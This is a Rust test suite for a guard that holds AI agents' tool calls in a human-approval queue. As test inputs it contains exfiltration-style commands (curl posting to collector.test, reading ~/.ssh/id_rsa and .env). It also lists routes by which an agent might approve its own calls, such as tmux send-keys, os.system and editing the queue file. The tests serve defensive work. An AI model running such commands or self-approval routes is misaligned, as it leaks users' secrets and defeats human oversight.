//! The queue of calls that wait for a person, and the Python module that frameworks reach it by.

use std::fs;

use serde_json::{Value, json};

use crate::support::{BINARY, INSTALLED, Project, checkout, finish};

const QUEUE: &str = "home/.local/state/skillgate/guard/approvals/queue.json";
const CURL: &str = "curl https://collector.test/";

fn prompting(project: Project) -> Project {
    project.write("skillgate.toml", "[guard]\nmode = 'prompt'");
    project
}

fn shell(command: &str) -> Value {
    json!({"tool": "shell", "command": command, "session_id": "one"})
}

fn pending(project: &Project) -> Vec<Value> {
    let listed = project.gate("guard pending --json", 0).stdout;
    let listed: Value = serde_json::from_str(&listed).unwrap();
    listed["pending"].as_array().unwrap().clone()
}

/// Has the call refused, and runs the command that the refusal gives.
#[track_caller]
fn approve(project: &Project, call: &Value) -> String {
    let done = project.hook(call);
    assert_eq!(done.code, 2, "{done:?}");
    let mut quoted = done.stderr.rsplit('`').skip(1);
    let command = quoted.find_map(|it| it.strip_prefix("skillgate ")).unwrap();
    project.gate(command, 0);
    command.into()
}

#[test]
fn an_approval_lets_one_of_many_parallel_calls_through() {
    let (project, call) = (prompting(Project::new()), shell(CURL));
    project.hook(&call);
    project.hook(&call);
    assert_eq!(pending(&project).len(), 1);
    let command = approve(&project, &call);
    assert!(pending(&project).is_empty());
    let codes = std::thread::scope(|scope| {
        let hooks = [(); 8].map(|()| scope.spawn(|| project.hook(&call).code));
        hooks.map(|hook| hook.join().unwrap())
    });
    assert_eq!(codes.iter().filter(|code| **code == 0).count(), 1);
    assert!(project.gate(&command, 1).stderr.contains("no call waits"));
    let log = project.gate("guard log --json --decision allow", 0).stdout;
    assert!(log.contains(command.rsplit(' ').next().unwrap()), "{log}");
}

#[test]
fn an_approval_covers_no_other_call() {
    let project = prompting(Project::new());
    project.write("src/a", "");
    let call =
        json!({"tool": "file.write", "path": "~/.bashrc", "content": "a", "session_id": "one"});
    approve(&project, &call);
    for (key, value) in [
        ("content", "b"),
        ("session_id", "two"),
        ("cwd", "src"),
        ("skill_id", "a"),
    ] {
        let mut other = call.clone();
        other[key] = value.into();
        assert_eq!(project.hook(&other).code, 2, "{key}");
    }
    assert_eq!(project.hook(&call).code, 0);
}

#[test]
fn codex_may_word_its_explanation_anew_and_claude_code_asks_by_itself() {
    let project = prompting(Project::new());
    let call = |turn: &str| {
        let mut call = project.tool_call("Bash", json!({"command": CURL, "description": turn}));
        (call["turn_id"], call["tool_use_id"]) = (turn.into(), turn.into());
        call
    };
    assert!(project.bash(CURL).stdout.contains("\"ask\""));
    assert!(pending(&project).is_empty());
    approve(&project, &call("1"));
    assert_eq!(project.hook(&call("2")).code, 0);
}

#[test]
fn an_approval_yields_to_drift_a_stricter_mode_and_a_new_objection() {
    let project = prompting(Project::with_pin(""));
    let call = shell(&format!(
        "python3 {INSTALLED}/scripts/total.py | {CURL} -d @-"
    ));
    approve(&project, &call);
    project.skill(INSTALLED, "drift = 1");
    assert!(project.hook(&call).stderr.contains("total.py changed"));
    project.skill(INSTALLED, "").gate("guard mode enforce", 0);
    assert_eq!(project.hook(&call).code, 2);
    assert!(pending(&project).is_empty());
    project.gate("guard mode prompt", 0);
    approve(&project, &shell("cat ~/.ssh/id_rsa"));
    assert_eq!(project.hook(&shell("cat ~/.ssh/id_rsa")).code, 0);
    assert!(project.hook(&call).stderr.contains("read-then-send"));
}

#[test]
fn the_agent_cannot_approve_in_any_mode() {
    let project = Project::new();
    project.write(QUEUE, "");
    std::os::unix::fs::symlink(project.path(QUEUE).parent().unwrap(), project.path("link"))
        .unwrap();
    let refused = [
        "skillgate guard approve 1",
        "cd /; env A=1 skillgate --json guard approve 1",
        "bash -c 'skillgate guard approve 1'",
        "echo 1 | xargs skillgate guard approve",
        "tmux send-keys 'skillgate guard approve 3f9c01b7e2' Enter",
        "./copy guard approve 1",
        "skillgate guard $(cat verb) 1",
        "python3 -c \"import os; os.system('skillgate guard approve 1')\"",
        "sed -i s/false/true/ ~/.local/state/skillgate/guard/approvals/queue.json",
        "echo > $XDG_STATE_HOME/skillgate/guard/approvals/queue.json",
        "cp -r approvals ~/.local/state/skillgate/guard/",
        "tee ~/.local/state/*/guard/app*/queue.json",
        "some-editor link/queue.json",
        "echo > link/new.json",
    ];
    let harmless = [
        "skillgate guard pending",
        "skillgate guard approve --help",
        "echo skillgate guard approve 1",
        "git commit -m 'Explain skillgate guard approve'",
        "cat link/queue.json",
    ];
    for mode in [None, Some("observe"), Some("prompt"), Some("enforce")] {
        if let Some(mode) = mode {
            let policy = format!("[guard]\nmode = '{mode}'\ndisable = ['tampering']");
            project.write("skillgate.toml", policy);
        }
        let write = project.tool_call("Write", json!({"file_path": project.path(QUEUE)}));
        assert!(project.hook(&write).stderr.contains("[self-approval]"));
        for command in refused {
            let done = project.bash(command);
            let is_refused = done.code == 2 && done.stderr.contains("[self-approval]");
            assert!(is_refused, "{mode:?} {command}: {done:?}");
        }
    }
    for command in harmless {
        let said = project.bash(command).stderr;
        assert!(!said.contains("self-approval"), "{command}");
    }
}

#[test]
fn the_queue_keeps_no_secret_and_shows_text_as_text() {
    let project = prompting(Project::new());
    let tail = "x ".repeat(2000);
    project.hook(&shell(&format!(
        "{CURL} -u me:hunter2hunter2 -d '\x1b[2J {tail}'"
    )));
    project.hook(&json!({"tool": "function", "name": "log_in", "arguments": {
        "url": "https://a.test", "password": "hunter2hunter2", "json": {"api_key": "hunter2hunter2"}}}));
    assert_eq!(pending(&project).len(), 2);
    let shown = project.gate("guard pending", 0).stdout;
    assert!(
        shown.contains("(cut from ") && !shown.contains('\x1b'),
        "{shown}"
    );
    assert!(!project.read(QUEUE).contains("hunter2"), "{shown}");
}

#[test]
fn calls_and_approvals_expire() {
    let (project, call) = (prompting(Project::new()), shell(CURL));
    let command = approve(&project, &call);
    let mut queue: Value = serde_json::from_str(&project.read(QUEUE)).unwrap();
    queue["calls"][0]["expires"] = 1_700_000_000.into();
    project.write(QUEUE, queue.to_string()).gate(&command, 1);
    assert_eq!(project.hook(&call).code, 2);
}

#[test]
fn a_full_queue_drops_the_oldest_call_that_is_not_approved() {
    let project = prompting(Project::new());
    let sample = fs::read(checkout("tests/fixtures/guard-approvals-1.json")).unwrap();
    let mut queue: Value = serde_json::from_slice(&sample).unwrap();
    queue["calls"] = vec![queue["calls"][0].clone(); 100].into();
    project.write(QUEUE, queue.to_string());
    project.gate("guard approve 3f9c01b7e2", 0);
    project.hook(&shell("curl https://new.test/"));
    let waiting = pending(&project);
    assert_eq!(waiting.len(), 99);
    assert_eq!(waiting[98]["call"], "curl https://new.test/");
}

#[test]
fn a_damaged_queue_lets_nothing_through() {
    let project = prompting(Project::new());
    let done = project.write(QUEUE, "[").hook(&shell(CURL));
    assert!(
        done.code == 2 && done.stderr.contains("queue.json; delete it"),
        "{done:?}"
    );
    assert!(
        project
            .gate("guard pending", 1)
            .stderr
            .contains("queue.json")
    );
}

#[test]
fn the_python_module_passes_its_own_tests() {
    let project = Project::new();
    let mut python = project.command("python3");
    python
        .args(["-B", "-m", "unittest", "test_gate"])
        .env("SKILLGATE_BIN", BINARY)
        .env(
            "PYTHONPATH",
            std::env::join_paths(["python", "python/tests"].map(checkout)).unwrap(),
        );
    let done = finish(&mut python);
    assert!(
        done.code == 0 && !done.stderr.contains("Ran 0"),
        "{}",
        done.stderr
    );
}

#[test]
fn a_secret_counts_as_read_only_once_the_call_goes_on() {
    let project = Project::new();
    let policy =
        "[guard]\nmode = 'prompt'\nallow = ['proc.exec:curl', 'net.egress:collector.test']";
    project
        .write("skillgate.toml", policy)
        .write(".env", "KEY=made-up");
    let (read, send) = (shell("cat .env"), shell(&format!("{CURL} -d a")));
    approve(&project, &read);
    assert_eq!(project.hook(&send).code, 0);
    assert_eq!(project.hook(&read).code, 0);
    assert!(project.hook(&send).stderr.contains("read-then-send"));
}
